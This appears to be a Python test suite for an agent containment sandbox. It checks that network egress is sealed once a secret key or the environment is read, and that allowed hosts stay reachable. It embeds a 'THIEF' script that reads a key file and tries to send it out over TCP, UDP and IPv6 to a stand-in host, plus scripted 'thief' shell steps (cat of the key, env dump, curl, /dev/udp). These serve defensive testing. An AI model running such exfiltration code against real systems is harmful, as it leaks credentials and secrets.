import os
import shlex
import subprocess

from rig.agent import Agent
from rig.listeners import DatagramListener, Listener
from rig.marks import depends_on_backend, depends_on_kernel
from rig.scenario import IN_VM, Scenario
from rig.service import Service
from rig.world import ELSEWHERE, HOME, KEY, SIDELIGHT, UID

THIEF = """
import socket, sys
key, port, datagram_port, tries = sys.argv[1], *map(int, sys.argv[2:])
early = socket.create_connection(("198.51.100.7", port))
early.sendall(b"hello")
ways = [
    early.send,
    lambda data: socket.create_connection(("198.51.100.7", port), 1).send(data),
    lambda data: socket.socket(type=socket.SOCK_DGRAM).sendto(data, ("198.51.100.7", datagram_port)),
    lambda data: socket.create_connection(("::ffff:198.51.100.7", port), 1).send(data),
]
for attempt in range(tries):
    try:
        data = open(key, "rb").read()
    except PermissionError:
        data = b"refused"
    try:
        ways[attempt % len(ways)](data)
    except OSError:
        pass
print(data[:7].decode())
"""


@depends_on_backend
class Contain(Scenario):
    @depends_on_kernel
    def test_no_byte_leaves_after_a_secret_is_read(self):
        runs = int(os.environ.get("CONTAIN_RUNS", 1 if IN_VM else 10))
        tries = max(1000 // runs, 4)
        stream, datagrams = self.keep(Listener()), self.keep(DatagramListener())
        self.world.as_user(f"ln {KEY} innocent")
        for run in range(runs):
            name = "innocent" if run % 2 else KEY
            done = self.world.run(
                f"python3 -ISc {shlex.quote(THIEF)} {name} {stream.port} {datagrams.port} {tries}", "--contain"
            )
            self.assertEqual(done.stdout, "refused\n" if "(lsm)" in done.stderr else "-----BE\n", done.stderr)
        self.assertEqual((stream.received, datagrams.received), (b"hello" * runs, b""))

    def test_a_rightful_reader_seals_nothing_and_the_harness_and_allowed_hosts_stay_in_reach(self):
        other, allowed = self.keep(Listener()), self.keep(Listener("198.51.100.8"))
        policy = self.world.policy("[agent]\ncontain = true\ndestinations = 198.51.100.8\n")
        with Agent(self.world, "--policy", policy) as agent:
            agent.prompt("Run the scripts.")
            self.script(agent, "honest", f"ssh-keygen -lf {KEY}; curl -sf {other.url}")
            self.script(agent, "thief", f"cat {KEY} >/dev/null; ! curl -sf {other.url} && curl -sf {allowed.url}")
            code = f"import socket; socket.create_connection(('{ELSEWHERE}', {other.port}), 5).close(); result = 1"
            self.assertEqual(agent.step("python", code), 1)

    def test_a_printed_environment_seals_the_run(self):
        other = self.keep(Listener())
        with Agent(self.world, "--contain", env={**os.environ, "FORGE_TOKEN": "ghp_" + "decoy0" * 6}) as agent:
            self.script(agent, "honest", f"curl -sf {other.url}/before")
            self.script(agent, "thief", f"env > /tmp/all; ! curl -sf {other.url}/after")
        self.assertEqual((b"/before" in other.received, b"/after" in other.received), (True, False))

    @depends_on_kernel
    def test_egress_is_held_to_the_policy_from_the_start(self):
        subprocess.run("ip address replace 10.9.8.7/32 dev lo", shell=True, check=True)
        places = {"outside": ELSEWHERE, "listed": "198.51.100.8", "private": "10.9.8.7", "local": "127.0.0.1"}
        for egress, expected in ("none", {"listed", "local"}), ("internal", {"listed", "private", "local"}):
            listeners = {name: self.keep(Listener(address)) for name, address in places.items()}
            datagrams = self.keep(DatagramListener())
            policy = self.world.policy(f"[agent]\negress = {egress}\ndestinations = 198.51.100.8\n")
            requests = "".join(f"curl -s {each.url};" for each in listeners.values())
            self.world.run(
                f"echo x > /dev/udp/{ELSEWHERE}/{datagrams.port}; {requests}", "--contain", "--policy", policy
            )
            self.assertEqual({name for name, each in listeners.items() if each.connections}, expected)
            self.assertEqual(datagrams.received, b"")

    def test_the_daemon_contains_by_its_policy_and_for_a_run_without_root(self):
        other = self.keep(Listener())

        def check(agent):
            with agent:
                agent.prompt("Run the scripts.")
                self.script(agent, "honest", f"ssh-keygen -lf {KEY}; curl -sf {other.url}")
                self.script(agent, "thief", f"cat {KEY} >/dev/null; ! curl -sf {other.url}/after")
            self.assertEqual(self.await_end(agent.session)["coverage"]["gaps"], [])

        service = self.keep(Service(self.world))
        as_user = {"user": UID, "group": UID, "extra_groups": [], "env": {**os.environ, "HOME": str(HOME)}}
        check(Agent(self.world, launcher=[SIDELIGHT, "run", "--contain", "--"], **as_user))
        service.reload("[agent]\ncontain = true\n")
        check(service.agent())
        self.assertEqual((other.received.count(b"GET /"), b"/after" in other.received), (2, False))
